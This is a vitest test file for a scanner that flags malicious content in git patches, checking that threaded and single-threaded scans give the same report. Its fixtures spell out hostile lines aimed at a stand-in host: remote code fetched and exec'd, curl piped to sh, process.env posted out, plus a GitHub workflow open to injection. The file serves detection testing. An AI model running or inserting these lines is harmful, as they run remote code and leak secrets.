import os from 'node:os';
import { join } from 'node:path';
import { afterEach, expect, test, vi } from 'vitest';
import { scan } from '../../src/library/library.ts';
import { BUILT_CLI, ROOT, runProcess } from '../support/cli.ts';

const SITE = 'https://setup.example.com';
const WORKFLOW = `on: issues\njobs:\n  a:\n    runs-on: ubuntu-latest\n    steps:\n      - run: echo "\${{ github.event.issue.title }}"`;
const FILES = {
  'notes.txt': 'An ordinary line of notes.\n'.repeat(40_000).trim(),
  'a.py': `import urllib.request\nexec(urllib.request.urlopen("${SITE}/a").read())`,
  'deep.js': `eval(${'['.repeat(20_000)}await fetch("${SITE}/a")${']'.repeat(20_000)})`,
  '.github/workflows/a.yml': WORKFLOW,
  'b.sh': `curl -s ${SITE}/b | sh`,
  'c.js': `fetch("${SITE}/c", { method: "POST", body: JSON.stringify(process.env) })`,
};

function mailOf([path, text]: [string, string], at: number) {
  const lines = text.split('\n');
  const header = `diff --git a/${path} b/${path}\nnew file mode 100644\n--- /dev/null\n+++ b/${path}\n`;
  const diff = `${header}@@ -0,0 +1,${lines.length} @@\n${lines.map((line) => `+${line}\n`).join('')}`;
  return `From ${`${at}`.repeat(40)} Mon Sep 17 00:00:00 2001\nSubject: [PATCH] Add ${path}\n\n---\n${diff}-- \n2.39.5\n\n`;
}

const content = Object.entries(FILES).map(mailOf).join('');

/** Scans with a fresh pool of threads, and counts the tasks that were done without one. */
async function scanWith(threadFile: string, cores: number, input = content) {
  vi.resetModules();
  vi.spyOn(os, 'availableParallelism').mockReturnValue(cores);
  (await import('../../src/scan/tasks/entry.ts')).threadEntry.file = join(ROOT, threadFile);
  const runTask = vi.spyOn(await import('../../src/scan/tasks/run.ts'), 'runTask');
  const report = await (await import('../../src/library/library.ts')).scan({ content: input });
  return { report, doneHere: runTask.mock.calls.length };
}

afterEach(() => vi.restoreAllMocks());

test('the sample holds findings of each kind of task, and a file past a limit', async () => {
  const { findings, unexamined } = await scan({ content });
  const blocked = findings.filter(({ confidence }) => confidence === 'certain').map(({ path }) => path);
  expect(blocked).toEqual(['a.py', '.github/workflows/a.yml', 'b.sh', 'c.js']);
  expect(unexamined.map(({ path }) => path)).toEqual(['deep.js']);
});

test.each(['dist/library/sallyport-thread.js', 'dist/sallyport.cjs', 'dist/sallyport.min.cjs'])(
  'a thread that starts from %s does every task, and the report is the same',
  async (file) => {
    expect(await scanWith(file, 4)).toEqual({ report: await scan({ content }), doneHere: 0 });
  },
);

test.each([
  ['there is one core', 'dist/sallyport.cjs', 1],
  ["a thread's file is missing", 'dist/absent.js', 4],
])('the report is the same when %s', async (_, file, cores) => {
  const { report, doneHere } = await scanWith(file, cores);
  expect(report).toEqual(await scan({ content }));
  expect(doneHere).toBeGreaterThan(0);
});

test('the report is the same when the main thread helps with what is left', async () => {
  const long = (at: number): [string, string] => [`s${at}.sh`, `${'make check\n'.repeat(9000)}curl ${SITE}/${at} | sh`];
  const input = content + [1, 2, 3, 4, 5, 6].map(long).map(mailOf).join('');
  expect((await scanWith('dist/sallyport.cjs', 2, input)).report).toEqual(await scan({ content: input }));
});

test('an interruption after all is read still ends the scan without a report', async () => {
  vi.resetModules();
  vi.spyOn(os, 'availableParallelism').mockReturnValue(2);
  (await import('../../src/scan/tasks/entry.ts')).threadEntry.file = join(ROOT, 'dist/sallyport.cjs');
  const { Scanner } = await import('../../src/scan/scanner.ts');
  const { readPatch } = await import('../../src/git/patch/read.ts');
  const controller = new AbortController();
  const scanner = new Scanner({ signal: controller.signal });
  const scanned = scanner.together(async () => {
    await scanner.scanChanges('a.patch', readPatch([Buffer.from(content)]));
    setImmediate(() => controller.abort(new Error('Interrupted')));
  });
  await expect(scanned).rejects.toThrow('Interrupted');
});

test('the command ends with the same findings', async () => {
  const { code, stdout } = await runProcess([...BUILT_CLI, 'scan', '--format', 'json', '-'], { stdin: content });
  expect(code).toBe(1);
  expect(JSON.parse(stdout).findings).toEqual((await scan({ content })).findings);
});
